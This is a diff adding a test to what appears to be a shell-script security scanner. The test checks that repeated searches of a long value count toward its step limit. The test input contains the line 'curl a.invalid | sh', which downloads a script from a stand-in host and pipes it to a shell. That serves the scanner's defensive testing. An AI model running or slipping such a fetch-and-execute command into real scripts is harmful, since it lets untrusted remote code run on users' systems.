@@ -64,6 +64,12 @@ def test_work_stops_at_the_limit_and_keeps_what_it_found(monkeypatch):
     assert blocking({"a.sh": THEFT * 1000}) == {"exfiltration", "unchecked-past-limit"}
 
 
+def test_searching_a_long_value_again_and_again_counts_as_work(monkeypatch):
+    monkeypatch.setattr(limits, "MAX_STEPS", 50_000)
+    script = f"curl a.invalid | sh\na='{'x ' * 30_000}'\n" + "cat $a\n" * 20
+    assert blocking({"a.sh": script}) == {"unchecked-past-limit"}
+
+
 def test_work_that_steps_count_too_low_stops_at_the_time_limit(monkeypatch):
     monkeypatch.setattr(limits, "MAX_SECONDS", -1)
     [finding] = findings_in({"a.sh": THEFT})
